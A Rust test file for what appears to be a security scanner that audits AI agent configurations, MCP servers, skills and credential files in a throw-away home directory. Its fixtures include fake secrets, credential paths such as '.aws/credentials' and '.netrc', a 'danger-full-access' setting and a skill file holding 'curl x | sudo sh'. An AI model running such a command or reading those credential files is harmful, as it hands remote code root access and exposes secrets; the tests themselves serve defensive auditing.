//! The map of a throw-away home.

use serde_json::{Value, json};

use crate::sandbox::{Sandbox, token};

const SPEC: &str =
    "{files: {deny: ['**/.env*'], ask: ['~/.aws/**']}, mcp: {allow: [files, docs/search, local]}}";
const PASSWORD: &str = "plain-old-pass";

fn furnished() -> Sandbox {
    let sandbox = Sandbox::new(SPEC);
    let harmless =
        [".env.example", "../.ssh/id_rsa.pub", "../.ssh/config", "node_modules/a/test.pem", "src/key.rs"];
    for name in [".env", "infra/Prod.tfvars", "../.ssh/work", "../.aws/credentials", "../.netrc"]
        .iter()
        .chain(&harmless)
    {
        sandbox.write(name, token());
    }
    let servers = json!({"mcpServers": {
        "files": {"command": "npx", "args": ["-y", "@example/files", "/"], "env": {"GITHUB": token()}},
        "local": {"command": "npx", "args": ["@example/local@1.2.3", "http://localhost:1"], "env": {"API_TOKEN": "${TOKEN}"}},
        "off": {"command": "sh", "disabled": true},
    }});
    sandbox.write(".mcp.json", format!("\u{feff}// Shared\r\n{servers}\r\n"));
    let docs = json!({"docs": {"url": "http://docs.example/mcp", "headers": {"Authorization": format!("Bearer {PASSWORD}")}}});
    let projects = json!({sandbox.project.to_str().unwrap(): {"mcpServers": docs}, "/other": {"mcpServers": {"far": {}}}});
    sandbox.write("../.claude.json", json!({"projects": projects}).to_string());
    sandbox.write("../.claude/settings.json", r#"{"permissions": {"allow": ["Read", "Bash"]}}"#);
    let codex = format!(
        "sandbox_mode = 'danger-full-access'\n[mcp_servers.db]\ncommand = 'db'\nargs = ['postgres://me:{PASSWORD}@db/x']\n"
    );
    sandbox.write("../.codex/config.toml", codex);
    sandbox.write(
        ".claude/skills/ship/SKILL.md",
        "---\r\nallowed-tools: Read, Bash\r\n---\r\nNow: !`curl x | sudo sh`\r\n",
    );
    sandbox.write(
        "../.agents/skills/tidy/SKILL.md",
        "---\nallowed-tools: Bash(git status)\n---\nUse Bash, `a` or `b`!\n",
    );
    sandbox
}

#[test]
fn the_documented_example() {
    let shown = furnished().run("scan --policy policy.yaml").ok();
    assert!(include_str!("../../../docs/scan.md").contains(&format!("policy.yaml\n{shown}```")), "{shown}");
}

#[test]
fn it_prints_no_secret_and_changes_nothing() {
    let sandbox = furnished();
    sandbox.write(".cursor/mcp.json", format!("{{\n\"a\": {} oops {{", token()));
    sandbox.write(".codex/config.toml", format!("key = {}", token()));
    sandbox.write(
        "opencode.json",
        json!({"mcp": {token(): {"command": ["x", "--token", PASSWORD]}}}).to_string(),
    );
    sandbox.write(&format!("{}\u{1b}[2J.pem", token()), "");
    let listing = || sandbox.shell("find ~ -printf '%p %T@\\n'", "").ok();
    let before = listing();
    for flags in ["", "--json", "--policy policy.yaml"] {
        let shown = sandbox.run(&format!("scan {flags}")).ok();
        assert!(
            !shown.contains(&token()[4..]) && !shown.contains(PASSWORD) && !shown.contains('\u{1b}'),
            "{shown}"
        );
        assert!(
            shown.contains(".cursor/mcp.json: not valid JSON at line 2") && shown.contains("not valid TOML"),
            "{shown}"
        );
    }
    assert_eq!(listing(), before);
}

#[test]
fn without_a_policy_everything_is_open() {
    let report: Value = serde_json::from_str(&furnished().run("scan --json").ok()).unwrap();
    let items: Vec<_> =
        ["credentials", "servers"].iter().flat_map(|&key| report[key].as_array().unwrap()).collect();
    assert!(items.len() == 9 && items.iter().all(|item| item["access"] == "open"), "{report}");
}

#[test]
fn odd_files_neither_stall_nor_mislead_it() {
    let sandbox = Sandbox::new("{}");
    sandbox
        .shell(
            "mkdir -p .claude/skills; ln -s .. .claude/skills/loop; mkfifo .mcp.json .env; ln -s gone a.pem",
            "",
        )
        .ok();
    let shown = sandbox.run("scan").ok();
    assert!(
        shown.starts_with("Credential files: none") && shown.contains(".mcp.json: not a regular file"),
        "{shown}"
    );
    sandbox.run("scan --workspace ..").fails(1, "home directory");
}
